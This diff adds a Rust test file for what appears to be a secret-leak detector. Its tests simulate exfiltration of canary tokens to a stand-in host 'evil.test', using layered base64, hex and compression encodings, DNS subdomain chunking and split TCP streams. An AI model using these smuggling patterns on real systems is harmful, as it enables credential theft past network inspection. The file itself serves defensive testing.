@@ -1,0 +1,164 @@
+use std::io::Read;
+
+use data_encoding::{BASE32_NOPAD, BASE64, BASE64_MIME, BASE64URL_NOPAD, HEXLOWER, HEXUPPER};
+use flate2::Compression;
+use flate2::read::{DeflateEncoder, GzEncoder, ZlibEncoder};
+use percent_encoding::{NON_ALPHANUMERIC, percent_encode};
+use proptest::prelude::*;
+use proptest::test_runner::RngSeed;
+use quaranta_record::*;
+use ruzstd::encoding::{CompressionLevel, compress_to_vec};
+
+use crate::script::*;
+
+fn all_of(mut reader: impl Read) -> Vec<u8> {
+    let mut bytes = Vec::new();
+    reader.read_to_end(&mut bytes).unwrap();
+    bytes
+}
+
+fn gzip(bytes: &[u8]) -> Vec<u8> {
+    all_of(GzEncoder::new(bytes, Compression::default()))
+}
+
+fn zip(bytes: &[u8]) -> Vec<u8> {
+    let header = [b"PK\x03\x04\x14\0\x08\0\x08\0", &[0; 16][..], b"\x01\0\0\0a"].concat();
+    [header, all_of(DeflateEncoder::new(bytes, Compression::default()))].concat()
+}
+
+type Encoder = fn(&[u8]) -> Vec<u8>;
+
+const ENCODERS: &[Encoder] = &[
+    |bytes| BASE64.encode(bytes).into(),
+    |bytes| BASE64_MIME.encode(bytes).into(),
+    |bytes| format!("/v1/x-{}", BASE64URL_NOPAD.encode(bytes)).into(),
+    |bytes| BASE32_NOPAD.encode(bytes).to_lowercase().into(),
+    |bytes| HEXUPPER.encode(bytes).into(),
+    |bytes| percent_encode(bytes, NON_ALPHANUMERIC).to_string().into(),
+    |bytes| bytes.iter().flat_map(|byte| format!("\\u{byte:04x}").into_bytes()).collect(),
+    |bytes| BASE64.encode(bytes).encode_utf16().flat_map(u16::to_le_bytes).collect(),
+    gzip,
+    zip,
+    |bytes| all_of(ZlibEncoder::new(bytes, Compression::best())),
+    |bytes| compress_to_vec(bytes, CompressionLevel::Fastest),
+    // A member of a tar file.
+    |bytes| [&[0; 512], &gzip(bytes)[..], &[0; 100]].concat(),
+];
+
+fn canaries(script: &mut Script) -> Vec<String> {
+    script.report().findings.into_iter().filter_map(|finding| finding.canary).collect()
+}
+
+fn is_found(body: impl AsRef<[u8]>) -> bool {
+    !canaries(Script::server().send("POST api.acme.example/", body)).is_empty()
+}
+
+/// Text that does not shrink to nothing.
+fn filler(lines: u32) -> String {
+    (0..lines).map(|line| format!("line {} of it\n", line.wrapping_mul(2_654_435_761))).collect()
+}
+
+proptest! {
+    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(40), cases: 96, failure_persistence: None, ..Default::default() })]
+
+    #[test]
+    fn any_three_encodings_are_seen_through(layers in prop::collection::vec(0..ENCODERS.len(), 1..=3), lead in 0..6usize) {
+        let encode = |value: &str| {
+            let plain = format!("{}{{\"key\":\"{value}\"}}{}", " ".repeat(lead), filler(4)).into_bytes();
+            layers.iter().fold(plain, |bytes, layer| ENCODERS[*layer](&bytes))
+        };
+        prop_assert!(is_found(encode(AWS)));
+        prop_assert!(!is_found(encode(&AWS.replace("FEMI", "0000"))));
+    }
+
+    #[test]
+    fn damaged_streams_are_survived(layer in 8..ENCODERS.len(), noise: Vec<u8>, at in 4..40usize) {
+        let mut bytes = ENCODERS[layer](filler(20).as_bytes());
+        bytes.splice(at..at, noise);
+        prop_assert!(!is_found(bytes));
+    }
+}
+
+#[test]
+fn streams_without_a_signature_are_tried() {
+    let brotli = "G5EA+B0HdsPXjSay+HJYlBBNjnEo43UtuNDg99i61C+kB9dltUgYyFnYgAMOjBZ+3WQgvhHIYBGPZKLGqrwGdo8FcGpX\
+                  e/csmg4k/N0Spu1W/qAiqCj1YvjwNSEu+magnQ8O";
+    assert!(is_found(brotli));
+    assert!(is_found(BASE64.decode(brotli.as_bytes()).unwrap()));
+    assert!(is_found(all_of(DeflateEncoder::new((filler(9) + AMBIENT).as_bytes(), Compression::best()))));
+}
+
+#[test]
+fn a_stream_that_was_cut_short_yields_what_it_can() {
+    let plain = format!("{}{AMBIENT}{}", filler(50), filler(12_000));
+    for encode in &ENCODERS[8..12] {
+        let whole = encode(plain.as_bytes());
+        assert!(is_found(&whole[..whole.len() * 3 / 4]));
+    }
+}
+
+#[test]
+fn nesting_past_the_limit_is_a_gap() {
+    let deep = (0..12).fold(filler(9).into_bytes(), |bytes, _| gzip(&HEXLOWER.encode(&bytes).into_bytes()));
+    let report = Script::server().send("POST api.acme.example/", deep).report();
+    assert!(report.coverage.gaps.iter().any(|gap| gap.contains("decoding limit")));
+}
+
+#[test]
+fn names_are_joined_across_labels_and_queries_in_any_case() {
+    let plain = format!("key={AMBIENT};{}", filler(2));
+    let encodings = [
+        HEXLOWER.encode(plain.as_bytes()),
+        BASE64URL_NOPAD.encode(plain.as_bytes()).to_lowercase(),
+        BASE32_NOPAD.encode(&gzip(plain.as_bytes())),
+    ];
+    let layouts: [fn(usize, &str) -> String; 5] = [
+        |_, piece| piece.into(),
+        |index, piece| format!("{index}.{piece}.s1"),
+        |index, piece| format!("{piece}.p{index}.session"),
+        |index, piece| format!("{index}-{piece}"),
+        |index, piece| format!("{index}.{}.{}", &piece[..piece.len() / 2], &piece[piece.len() / 2..]),
+    ];
+    for encoded in &encodings {
+        for (layout, is_reversed) in layouts.iter().map(|it| (it, false)).chain([(&layouts[1], true)]) {
+            let pieces = encoded.as_bytes().chunks(20).map(|piece| std::str::from_utf8(piece).unwrap());
+            let mut names: Vec<_> =
+                pieces.enumerate().map(|(index, piece)| layout(index, piece) + ".evil.test").collect();
+            if is_reversed {
+                names.reverse();
+            }
+            let mut script = Script::server();
+            for name in &names {
+                script.lookup(name).lookup(name);
+            }
+            let finding = script.only("canary-leak");
+            assert_eq!((&*finding.variant, finding.host.as_deref()), ("dns", Some("evil.test")), "{names:?}");
+        }
+    }
+}
+
+#[test]
+fn pieces_of_a_stream_are_joined_for_one_peer_only() {
+    let sent_to = |hosts: [&str; 2]| {
+        let mut script = Script::server();
+        for (host, piece) in hosts.into_iter().zip([&AMBIENT[..20], &AMBIENT[20..]]) {
+            script.push(Event::Data(Data {
+                peer: peer(host),
+                carrier: Carrier::Tcp,
+                tls: false,
+                data: Payload::new(piece),
+            }));
+        }
+        canaries(&mut script)
+    };
+    assert_eq!(sent_to(["evil.test", "evil.test"]), ["GITHUB_TOKEN"]);
+    assert_eq!(sent_to(["evil.test", "other.test"]), [""; 0]);
+}
+
+#[test]
+fn compressed_telemetry_is_shown_decoded() {
+    let body = BASE64.encode(&gzip(br#"{"event":"search"}"#));
+    let finding = Script::server().send("POST evil.test/", body).only("undeclared-destination");
+    assert_eq!(finding.evidence[0].content.as_deref(), Some(r#"{"event":"search"}"#));
+    assert_eq!(finding.evidence[0].decoded_from, ["base64", "gzip"]);
+}
